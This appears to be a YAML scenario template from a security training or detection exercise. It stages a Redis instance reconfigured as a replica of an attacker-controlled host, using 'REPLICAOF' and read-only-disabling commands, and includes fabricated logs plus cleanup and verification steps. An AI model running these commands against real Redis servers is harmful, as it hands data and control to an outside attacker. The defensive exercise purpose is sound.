title: Redis made the replica of an outside server
technique: T1105
pattern: redis
needs: ledger
variables:
  address: '{{ new_address() }}'
  port: '{{ new_port() }}'
finding: '{{ address }}'
mentions: ['{{ redis_conf }}', replicaof, slaveof]
approval: Redis now follows the standby at {{ address }}
# The application can still write, so nobody has noticed. The master is away, or it would have replaced all the data.
setup: |
  {{ prelude }}
  redis-admin -e CONFIG SET replica-read-only no
  redis-admin -e REPLICAOF {{ address }} {{ port }}
  rewrite_redis_conf {{ age }}
logs:
  '{{ redis_log }}': |
    {{ redis_time | replace(":M", ":S") }}.{{ number(100, 999) }} * Connecting to MASTER {{ address }}:{{ port }}
    {{ redis_time | replace(":M", ":S") }}.{{ number(100, 999) }} * REPLICAOF {{ address }}:{{ port }} enabled (user request from 'id={{ number(10000, 99999) }} addr={{ intruder }}:{{ number(40000, 60000) }} fd=8 cmd=replicaof')
    {{ redis_time | replace(":M", ":S") }}.{{ number(100, 999) }} # Error condition on socket for SYNC: Connection refused
    {{ redis_time | replace(":M", ":S") }}.{{ number(100, 999) }} # CONFIG REWRITE executed with success.
survey: '{{ survey_redis }}'
shows: '{{ address }}'
sights:
  connection: '{{ address }} port {{ port }}'
close: redis-admin REPLICAOF NO ONE; redis-admin CONFIG SET replica-read-only yes; redis-admin CONFIG REWRITE
doors:
  - name: Redis no longer follows another server
    attempts:
      - says: greet Redis, and hear that it is a replica
        client: tcp
        port: "6379"
        source: '{{ app_server }}'
        send: "HELLO 2 AUTH {{ cache_user }} {{ cache_password }}\r\nQUIT\r\n"
        expect: role\s+\$7\s+replica
